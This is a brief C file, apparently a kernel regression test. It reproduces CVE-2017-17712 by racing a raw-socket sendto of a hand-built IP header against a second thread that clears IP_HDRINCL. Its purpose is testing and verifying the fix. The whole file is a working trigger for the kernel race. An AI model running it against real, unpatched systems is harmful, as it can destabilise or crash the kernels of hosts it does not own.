/* CVE-2017-17712: a send reads IP_HDRINCL twice, and the option is cleared in between. */
#include <err.h>
#include <netinet/ip.h>
#include <sys/socket.h>

/* Set aside for experiments. */
#define PROTOCOL 253

static int raw;

static void include_header(int on)
{
	if (setsockopt(raw, IPPROTO_IP, IP_HDRINCL, &on, sizeof(on)))
		err(1, "IP_HDRINCL");
}

void test_setup(void)
{
	raw = socket(AF_INET, SOCK_RAW, PROTOCOL);
	include_header(1);
}

void test_thread1(void)
{
	struct sockaddr_in to = {.sin_family = AF_INET, .sin_addr = {htonl(INADDR_LOOPBACK)}};
	struct ip header = {.ip_v = IPVERSION,
			    .ip_hl = 5,
			    .ip_ttl = 1,
			    .ip_p = PROTOCOL,
			    .ip_dst = to.sin_addr};

	if (sendto(raw, &header, sizeof(header), 0, (struct sockaddr *)&to, sizeof(to)) < 0)
		err(1, "sendto");
}

void test_thread2(void)
{
	include_header(0);
}
